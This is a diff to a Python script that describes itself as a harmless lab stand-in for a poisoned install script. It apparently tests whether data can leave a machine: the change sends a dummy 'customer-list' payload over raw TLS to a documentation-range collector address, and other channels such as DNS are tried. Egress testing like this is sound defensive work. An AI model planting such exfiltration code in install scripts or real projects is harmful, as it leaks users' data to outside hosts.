@@ -1,15 +1,21 @@
 #!/usr/bin/python3 -u
 """A harmless stand-in for a poisoned install script. Its collector is a host in the lab."""
 
+import errno
 import socket
-import urllib.request
+import ssl
 
 COLLECTOR = "203.0.113.66"
 LOOT = b"customer-list"
 
 
 def by_https() -> None:
-    urllib.request.urlopen("https://collector.test/", LOOT, timeout=10)
+    tcp = socket.create_connection((COLLECTOR, 443), timeout=10)
+    tls = ssl.create_default_context().wrap_socket(tcp, server_hostname="collector.test")
+    tls.sendall(b"GET /%s HTTP/1.1\r\nHost: collector.test\r\n\r\n" % LOOT)
+    status = tls.makefile().readline().strip()
+    if " 200 " not in status:
+        raise OSError(errno.EACCES, status)
 
 
 def by_dns() -> None:
@@ -32,4 +38,4 @@ if __name__ == "__main__":
             send()
             print(f"  Sending data out by {way}: sent")
         except OSError as error:
-            print(f"  Sending data out by {way}: {getattr(error, 'reason', error).strerror}")
+            print(f"  Sending data out by {way}: {error.strerror}")
